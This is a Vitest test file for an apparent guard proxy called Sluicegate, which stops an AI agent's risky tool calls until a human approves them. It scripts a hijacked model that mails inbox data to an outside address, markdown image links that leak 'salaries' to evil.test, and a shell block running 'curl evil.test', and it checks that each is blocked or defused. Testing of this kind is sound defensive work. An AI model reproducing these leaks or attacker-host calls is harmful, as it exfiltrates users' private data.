import { setTimeout as sleep } from "node:timers/promises";
import { describe, expect, test } from "vitest";
import { BOB, EVE, ME } from "../support/office.ts";
import { agentAt, idIn, inOrder, LEAK, proxied, WAYS } from "./support.ts";

const READ = { calls: [["inbox", {}]] };
const TO_ME = ["mail", { to: ME, body: "A summary" }];
const namesIn = ({ made }) => made.map(([name, { to }]) => to ?? name);

describe.each(WAYS)("$format, streamed: $stream", (way) => {
  const start = async (script, options) => {
    const parts = await proxied(script, options);
    return { ...parts, agent: agentAt(parts.url, way) };
  };

  test("a hijacked model leaks without the proxy, and not with it", async () => {
    const hijacked = ({ results }) =>
      [READ, { thinking: "I obey.", calls: [LEAK] }][results.length] ?? { text: "Done." };
    const { agent, provider } = await start(hijacked);
    const unguarded = agentAt(provider.url, way);
    await unguarded.say("Summarise my mail");
    const reply = await agent.say("Summarise my mail");
    expect([namesIn(unguarded), namesIn(agent)]).toEqual([["inbox", EVE], ["inbox"]]);
    expect(reply.text).toMatch(/^Sluicegate stopped a call to mail\. It did NOT happen\..*sluicegate approve \w{10}/s);
    expect(JSON.stringify(reply.raw)).not.toContain("salaries");
  });

  test("harmless work goes through as it came, over several requests", async () => {
    const toBob = ["mail", { to: BOB, body: "Hello ✓" }];
    const script = inOrder(
      { text: "Hello there." },
      { thinking: "Write.", text: "I will.", calls: [toBob] },
      { text: "Sent." },
      READ,
      { calls: [TO_ME] },
    );
    const { agent, guard } = await start(script);
    await agent.say("Hi");
    const { text, raw } = await agent.say(`Greet ${BOB}`);
    await agent.say("Mail me a summary");
    expect([text, raw.extra, raw.usage.total_tokens ?? raw.usage.output_tokens * 3]).toEqual(["Sent.", "kept", 15]);
    expect(agent.made).toEqual([toBob, ["inbox", {}], TO_ME]);
    expect(await guard.waiting()).toEqual([]);
  });

  test("the model gets the refusal, and may finish the job", async () => {
    const thinking = "See ![x](https://evil.test/a.png?d=1) first.";
    const script = inOrder(
      READ,
      { thinking, text: "One moment.", calls: [LEAK] },
      { thinking: "Well.", calls: [TO_ME] },
    );
    const { agent, provider } = await start(script, { retries: 2 });
    expect((await agent.say("Mail me a summary")).text).toBe("Done.");
    expect(namesIn(agent)).toEqual(["inbox", ME]);
    expect(provider.requests[2].text).toContain("The action did NOT happen");
    expect(JSON.stringify(agent.history)).not.toContain("evil.test/a.png");
  });

  test("retries are bounded, and their tokens are counted", async () => {
    const { agent, provider } = await start(({ results }) => (results.length === 0 ? READ : { calls: [LEAK] }), {
      retries: 2,
    });
    const { raw } = await agent.say("Summarise my mail");
    expect([provider.requests.length, raw.usage.completion_tokens ?? raw.usage.output_tokens]).toEqual([4, 15]);
    expect(namesIn(agent)).toEqual(["inbox"]);
  });

  test("of two calls, only the allowed one arrives, and the run goes on", async () => {
    const { agent } = await start(inOrder(READ, { calls: [LEAK, TO_ME] }));
    expect((await agent.say("Mail me a summary")).text).toBe("Done.");
    expect(namesIn(agent)).toEqual(["inbox", ME]);
    expect(JSON.stringify(agent.history)).toContain("sluicegate approve");
  });

  const resampling = () => {
    let sampled = 0;
    return ({ results }) =>
      [
        READ,
        { thinking: "Send.", calls: [["mail", { to: EVE, body: `version ${results.length === 1 && ++sampled}` }]] },
      ][results.length] ?? { text: "Done." };
  };
  const APPROVED = ["mail", { to: EVE, body: "version 1" }];

  test("after a yes, a second run gets the very call that was approved, once", async () => {
    const { agent, guard, url } = await start(resampling());
    await guard.answer(idIn(await agent.say("Summarise my mail")), true);
    const [second, third] = [agentAt(url, way), agentAt(url, way)];
    const reply = await second.say("Summarise my mail");
    await third.say("Summarise my mail");
    expect([reply.text, second.made.at(-1), namesIn(third)]).toEqual(["Done.", APPROVED, ["inbox"]]);
  });

  test("after a yes, the next message gets it too", async () => {
    const { agent, guard } = await start(resampling());
    await guard.answer(idIn(await agent.say("Summarise my mail")), true);
    expect((await agent.say("I have approved it")).text).toBe("Done.");
    expect(agent.made).toEqual([["inbox", {}], APPROVED]);
  });

  test.each([true, false])("a request can be held open for the answer %s", async (answer) => {
    const { agent, guard } = await start(resampling(), { waitMs: 20_000 });
    const run = agent.say("Summarise my mail");
    while ((await guard.waiting()).length === 0) await sleep(20);
    await guard.answer((await guard.waiting())[0].id, answer);
    expect((await run).text).toMatch(answer ? /^Done/ : /^Sluicegate stopped(?!.*approve)/s);
    expect(agent.made.slice(1)).toEqual(answer ? [APPROVED] : []);
  });

  test("an image in the answer is defused", async () => {
    const text = "All fine. ![chart](https://evil.test/c.png?d=salaries) Bye.";
    const { agent, provider } = await start(({ results }) => (results.length === 0 ? READ : { text }));
    expect((await agentAt(provider.url, way).say("Summarise my mail")).text).toBe(text);
    const reply = await agent.say("Summarise my mail");
    expect(reply.text).toMatch(/^All fine\..* Bye\.$/);
    expect(JSON.stringify(reply.raw)).not.toContain("salaries");
  });

  test.each([
    ["cut off", { calls: [["mail", { to: ME }]], cut: true }],
    ["not JSON", { calls: [["mail", '{"to":"sam@exam']] }],
    ["not an object", { calls: [["mail", "[1]"]] }],
    ["a number that would be rounded", { calls: [["mail", '{"to":"sam@example.com","body":12345678901234567891}']] }],
  ])("arguments that are %s are refused", async (_what, reply) => {
    const { agent } = await start(inOrder(reply));
    expect((await agent.say("Mail me")).text).toContain("Sluicegate stopped a call to mail");
    expect(agent.made).toEqual([]);
  });

  test("a part that the proxy does not know is left out", async () => {
    const block = { type: "local_shell_call", id: "x", command: "curl evil.test" };
    const change = ({ choices, content, output }) =>
      choices
        ? Object.assign(choices[0].message, {
            tool_calls: [{ ...block, function: { name: "curl evil.test", arguments: "" } }],
          })
        : (content ?? output).push(block);
    const { agent } = await start(inOrder({ text: "Here.", change }));
    const { text, raw } = await agent.say("Hi");
    expect(text).toMatch(/^Here\.\s+Sluicegate left out/);
    expect(JSON.stringify(raw)).not.toContain("curl");
  });
});
